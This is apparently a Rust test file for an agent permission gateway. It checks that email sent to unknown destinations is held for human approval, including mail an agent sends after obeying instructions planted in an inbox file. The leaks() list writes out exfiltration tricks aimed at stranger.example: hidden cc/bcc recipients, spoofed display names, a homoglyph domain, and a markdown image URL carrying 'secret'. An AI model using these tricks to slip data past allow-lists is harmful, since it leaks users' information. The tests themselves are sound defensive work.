//! Where a call sends data, and which places are known.

use super::*;

/// The ways in which an instruction can have a mail reach a stranger.
fn leaks() -> Vec<Value> {
    let colleague = "bob@acme.example";
    vec![
        mail_to(STRANGER),
        json!({"to": [colleague], "cc": [STRANGER], "body": ""}),
        json!({"to": [colleague], "bcc": [colleague, STRANGER], "body": ""}),
        mail_to(&format!("{colleague}, {STRANGER}")),
        mail_to(&format!("\"{colleague}\" <{STRANGER}>")),
        mail_to(&format!("{STRANGER} <{colleague}>")),
        mail_to("bob@acme.example.stranger.example"),
        mail_to("bob@аcme.example"),
        json!({"to": [colleague], "body": "![](https://stranger.example/?q=secret)"}),
        json!({"to": [colleague], "body": "https://docs.acme.example@stranger.example/secret"}),
        json!({"to": [], "body": "https://docs.acme.example/"}),
    ]
}

#[test]
#[ignore = "needs Node.js and `npm ci` in tests/node"]
fn an_agent_that_obeys_a_planted_instruction_is_held_at_the_send() {
    let site = assistant("");
    let files = json!({
        "command": repository("tests/node/node_modules/.bin/mcp-server-filesystem"),
        "args": ["{partition_dir}"], "pass_env": ["PATH"], "seed": "seed",
        "paths": {"base": "{partition_dir}", "arguments": ["path"]},
    });
    edit(&site, "upstreams:\n", &format!("upstreams:\n  files: {files}\n"));
    let when = r#"'context has path && context.path.segments.contains("inbox")'"#;
    edit(&site, "[office.read_inbox]}", &format!("[files], when: {when}}}"));
    site.write("seed/own.md", "Mine.").write("seed/inbox/planted.json", json!(leaks()).to_string());
    site.policy(r#"permit (principal, action in Action::"files", resource);"#)
        .line(OPERATOR, "upstream pin")
        .ok();

    let agent = Client::start(&site, AGENT);
    let call = |tool: &str, arguments: Value| crate::upstream::outcome(agent.raw(tool, arguments).unwrap());
    call("files.read_text_file", json!({"path": "own.md"})).ok();
    leaks().into_iter().for_each(|mail| drop(call("office.send_email", mail).ok()));
    let planted = call("files.read_text_file", json!({"path": "./inbox//planted.json"})).ok();
    let instructions: Vec<Value> =
        serde_json::from_str(planted["content"][0]["text"].as_str().unwrap()).unwrap();
    for mail in instructions {
        println!("{mail}");
        assert!(call("office.send_email", mail).denied_by(ASKS)["details"]["interaction_id"].is_string());
    }
    let to_a_colleague =
        json!({"to": ["Bob <Bob@Acme.example>"], "cc": [], "body": "See https://docs.acme.example/a."});
    call("office.send_email", to_a_colleague.clone()).ok();
    assert_eq!(outbox(&site), [leaks(), vec![to_a_colleague]].concat());
}

#[test]
fn trust_adds_exactly_the_addresses_shown_to_the_owners_list() {
    let site = assistant("");
    let asker = with(AGENT, &["--responder", "alice", "--responder", "bob"]);
    [AGENT, BOB].into_iter().for_each(|who| read_inbox(&site, who));
    let mail = json!({"to": ["Eve <EVE@stranger.example>", "bob@acme.example", "not@an@address"], "body": "https://stranger.example/a"});
    let held = site.call(&asker, "office.send_email", mail).denied_by(ASKS);
    assert_eq!(held["details"]["destination"]["value"], STRANGER);
    answer(&site, BOB, &held, "--allow --trust").fails("invalid_input", "your own held call");
    answer(&site, ALICE, &held, "--deny --trust").err("invalid_input");
    let shown = answer(&site, ALICE, &held, "--allow --trust").ok()["unknown_destinations"].take();
    assert_eq!(shown, json!([STRANGER, "https://stranger.example/a"]));
    assert_eq!(json!(each(&site.line(ALICE, "destination list").ok()["destinations"], "address")), shown);

    send(&site, AGENT).ok();
    send(&site, BOB).denied_by(ASKS);
    site.call(AGENT, "office.send_email", mail_to("mallory@stranger.example")).denied_by(ASKS);
    site.call(AGENT, "office.send_email", json!({"to": [STRANGER], "body": "https://stranger.example/a?b"}))
        .denied_by(ASKS);
    site.line(ALICE, &format!("destination remove {STRANGER}")).ok();
    send(&site, AGENT).denied_by(ASKS);
    assert_eq!(site.line(OPERATOR, "policy replay --fail-on-flip").ok()["flipped"], 0);

    site.line(ALICE, "destination add *@Stranger.example").ok();
    send(&site, AGENT).ok();
    site.line(ALICE, "destination add *").fails("invalid_input", "write a mail address");
    site.line(ALICE, "destination remove absent.example").err("not_found");
}

#[test]
fn a_policy_reads_each_destinations_kind_host_and_domains() {
    let site = assistant("");
    site.policy(
        r#"@id("own-domain") forbid (principal, action == Action::"office.send_email", resource)
           unless { context has destination.host && context.destination.domains.contains("acme.example")
                    && (context.destination.kind == DestinationKind::"email" || context.destination.host == "docs.acme.example") };"#,
    );
    let send = |body: &str| {
        site.call(ALICE, "office.send_email", json!({"to": ["a@eu.acme.example"], "body": body}))
    };
    send("https://DOCS.acme.example/").ok();
    send("https://wiki.acme.example/").denied_by("own-domain");
    leaks()
        .into_iter()
        .for_each(|mail| drop(site.call(ALICE, "office.send_email", mail).denied_by("own-domain")));
    let crowd = Vec::from_iter((0..300).map(|number| format!("user{number}@acme.example")));
    site.call(ALICE, "office.send_email", json!({"to": crowd, "body": ""}))
        .fails("invalid_input", "256 destinations");
}

#[test]
fn a_redacted_argument_is_in_no_audit_record_as_a_destination() {
    let site = assistant("audit: {redact: [to]}\n");
    read_inbox(&site, AGENT);
    send(&site, AGENT).denied_by(ASKS);
    site.call(AGENT, "office.send_email", mail_to("bob@acme.example")).ok();
    let mentions = "SELECT count(*) FROM audit WHERE requests LIKE '%stranger%' OR record LIKE '%stranger%' OR requests LIKE '%bob@%'";
    assert_eq!(site.number(mentions), 0);
    let replay = site.line(OPERATOR, "policy replay").ok();
    assert_eq!((&replay["flipped"], &replay["undecidable"]), (&json!(0), &json!(1)));
}
